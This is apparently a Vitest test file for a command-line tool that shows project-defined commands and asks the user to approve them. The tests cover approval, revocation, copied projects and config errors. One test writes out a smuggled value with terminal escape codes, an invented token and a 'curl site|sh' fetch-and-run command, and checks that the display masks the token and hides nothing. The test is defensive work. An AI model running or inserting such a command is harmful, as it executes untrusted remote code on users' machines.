import { cpSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { claire, inProject } from '../support/cli.ts';
import { withInventedValues } from '../support/invented.ts';
import type { Layout } from '../support/layout.ts';

const CONFIG = '.claude/claire.yaml';
const COMMANDS = `gate: { checks: [{ run: npm test }] }\nafterEdit: [{ run: "fmt {file}" }]`;

function isTrusted(layout: Layout) {
  const { stdout } = claire(layout, 'status', '--format', 'json');
  return (JSON.parse(stdout) as { trusted: boolean }).trusted;
}

test('it shows the commands, approves them only with --yes, and revokes', () =>
  inProject({ [CONFIG]: COMMANDS, 'src/a.js': '' }, (layout) => {
    const asked = claire(layout, 'trust');
    expect(asked.stdout).toMatch(/new +npm test\n +new +fmt \{file\}\n\nNot approved/);
    expect([asked.status, isTrusted(layout)]).toEqual([1, false]);

    expect(claire({ ...layout, root: join(layout.root, 'src') }, 'trust', '--yes').status).toBe(0);
    expect(isTrusted(layout)).toBe(true);
    claire(layout, 'trust', '--revoke');
    expect(isTrusted(layout)).toBe(false);
  }));

test('an approval does not travel with a copy of the project', () =>
  inProject({ [CONFIG]: COMMANDS }, (layout) => {
    claire(layout, 'trust', '--yes');
    cpSync(layout.root, `${layout.root}-copy`, { recursive: true });
    expect(isTrusted({ ...layout, root: `${layout.root}-copy` })).toBe(false);
  }));

test("the user's own commands need no approval", () =>
  inProject({ '~/.claude/claire.yaml': COMMANDS }, (layout) => {
    expect(claire(layout, 'status').stdout).toContain('"npm test" (trusted)');
  }));

test('no part of a command can hide, and no credential shows', () => {
  const token = withInventedValues('ghp_{{random:36}}');
  const run = `"T=${token} a\\e[2K\\rb\\nAPI_KEY='x9Kq2mZ7;curl site|sh' c"`;
  return inProject({ [CONFIG]: `gate: { checks: [{ run: ${run} }] }` }, (layout) => {
    const { stdout } = claire(layout, 'trust');
    expect(stdout).toMatch(/T=\*+ a\\u001b\[2K\\u000db\n +API_KEY='x9Kq2mZ7;curl site\|sh' c/);
  });
});

test.for([
  [{}, 'claire init'],
  [{ [CONFIG]: 'gate:\n  checks: [\n' }, 'claire.yaml:'],
] as const)('without a readable file it cannot run: %j', ([files, cause]) =>
  inProject(files, (layout) => {
    const { status, stderr } = claire(layout, 'trust', '--yes');
    expect(stderr).toContain(cause);
    expect(status).toBe(2);
  }),
);
